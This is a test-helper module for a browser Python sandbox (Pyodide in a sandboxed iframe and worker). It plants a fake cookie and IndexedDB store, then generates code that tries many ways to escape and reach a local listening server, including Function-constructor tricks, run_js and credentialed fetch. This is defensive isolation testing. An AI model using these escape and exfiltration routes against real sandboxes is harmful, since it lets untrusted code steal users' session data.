import { once } from "node:events";
import { createServer } from "node:http";

export const job = (source) => JSON.stringify({ kind: "record", source, seed: 0, hands: null, answers: [], lines: [] });

/** Python that prints an expression so that `answer` finds it in a reply. */
export const say = (expression) => `print("<" * 2 + str(${expression}) + ">" * 2)`;
export const answer = ({ lines }) => lines.match(/<<([^<>]*)>>/)?.[1];

export const run = (tab, source) => tab.evaluate((text) => kibitzBoot.runPython(text, 0), job(source));

/** A server that notes the path of everything that reaches it, and whether a cookie came along. */
export async function listen() {
  const paths = new Set();
  const server = createServer((request, response) => {
    paths.add(request.url.slice(1));
    if (request.headers.cookie) paths.add("cookie");
    response.writeHead(200, { "access-control-allow-origin": "*", "content-type": "text/javascript" }).end();
  });
  server.on("upgrade", (request, socket) => {
    paths.add(request.url.slice(1) || "socket");
    socket.destroy();
  });
  await once(server.listen(0, "127.0.0.1"), "listening");
  const close = () => server.close().closeAllConnections();
  return { port: server.address().port, paths: () => [...paths].sort(), close };
}

/** Tries each way out that Python has. */
export const waysOut = (port) => `
import js, pyodide_js, socket, urllib.request
from pyodide.ffi import to_js
url = "http://127.0.0.1:${port}/"

def run_js():
    from pyodide.code import run_js
    run_js(f"fetch('{url}run-js')")

def pyfetch():
    from pyodide.http import pyfetch
    pyfetch(url + "pyfetch").send(None)

# A socket connects in the background, so it has to stay open.
connection = socket.socket()

def connect():
    connection.setblocking(False)
    connection.connect(("127.0.0.1", ${port}))

for way in [
    connect,
    lambda: js.fetch(url + "js-fetch"),
    lambda: to_js([]).constructor.constructor(f"fetch('{url}function')")(),
    lambda: pyodide_js._api.loadBinaryFile(url + "pyodide-fetch"),
    lambda: urllib.request.urlopen(url + "urllib", timeout=1),
    run_js,
    pyfetch,
]:
    try:
        way()
    except Exception:
        pass
js.tryJavaScript(url)
${say("[name for name in ('document', 'parent', 'localStorage', 'fetch', 'eval') if hasattr(js, name)]")}
`;

/** In the worker: what a program could try if it found a way to run any JavaScript there. */
async function tryJavaScript(url) {
  const settled = (target) =>
    new Promise((resolve) => {
      for (const type of ["error", "message", "success", "load"]) target.addEventListener(type, resolve);
    });
  let stored = "nothing";
  const ways = [
    () => fetch(`${url}fetch`, { mode: "no-cors", credentials: "include" }),
    () => import(`${url}import`),
    () => settled(new WebSocket(`${url.replace("http", "ws")}websocket`)),
    () => {
      const events = new EventSource(`${url}events`);
      return settled(events).then(() => events.close());
    },
    () => {
      const request = new XMLHttpRequest();
      request.open("GET", `${url}xhr`, false);
      request.send();
    },
    () => {
      const code = `fetch("${url}worker").finally(() => postMessage(0))`;
      return settled(new Worker(`data:text/javascript,${encodeURIComponent(code)}`));
    },
    () => new BroadcastChannel("page").postMessage("broadcast"),
    () => postMessage("message"),
    async () => {
      const { target } = await settled(indexedDB.open("page"));
      stored = target.result.objectStoreNames[0] ?? stored;
    },
  ];
  const pause = new Promise((resolve) => setTimeout(resolve, 8_000));
  await Promise.race([Promise.allSettled(ways.map(async (way) => way())), pause]);
  return `origin ${origin}, stored ${stored}`;
}

/** In the worker: holds the end of the job back until all attempts have had their time, and adds what they found. */
function offer(attempt) {
  const { postMessage } = MessagePort.prototype;
  let findings;
  const value = (url) => {
    findings = attempt(url);
  };
  Object.defineProperty(Object.prototype, "tryJavaScript", { value });
  MessagePort.prototype.postMessage = async function (message, transfer) {
    if (findings && message.kind === "ended") {
      const signOfLife = setInterval(() => postMessage.call(this, " "), 500);
      await new Promise((later) => setTimeout(later, 2_000));
      postMessage.call(this, `\n${await findings}`);
      clearInterval(signOfLife);
    }
    postMessage.call(this, message, transfer);
  };
}

/**
 * Gives the page something to steal, and gives programs `js.tryJavaScript`. With `isOpen`, which is
 * the control, it also takes the policy and the null origin away.
 */
export function prepare(tab, isOpen) {
  const gift = `(${offer})(${tryJavaScript});`;
  return tab.evaluate(
    async (gift, isOpen) => {
      window.heard = [];
      window.channel = new BroadcastChannel("page");
      for (const target of [window, channel]) target.addEventListener("message", ({ data }) => heard.push(data));
      // biome-ignore lint/suspicious/noDocumentCookie: not all three browsers have the Cookie Store
      document.cookie = "session=secret; path=/";
      const request = indexedDB.open("page");
      request.onupgradeneeded = () => request.result.createObjectStore("secret");
      await new Promise((resolve) => (request.onsuccess = resolve));

      const { set } = Object.getOwnPropertyDescriptor(HTMLIFrameElement.prototype, "srcdoc");
      Object.defineProperty(HTMLIFrameElement.prototype, "srcdoc", {
        set(markup) {
          const [address, code] = markup.match(/"data:text\/javascript,([^"]*)"/);
          const given = encodeURIComponent(gift) + code;
          const blob = URL.createObjectURL(new Blob([decodeURIComponent(given)], { type: "text/javascript" }));
          if (isOpen) this.removeAttribute("sandbox");
          const changed = markup.replace(address, () => `"${isOpen ? blob : `data:text/javascript,${given}`}"`);
          set.call(this, isOpen ? changed.replace(/<meta[^>]*>/, "") : changed);
        },
      });
    },
    gift,
    isOpen,
  );
}
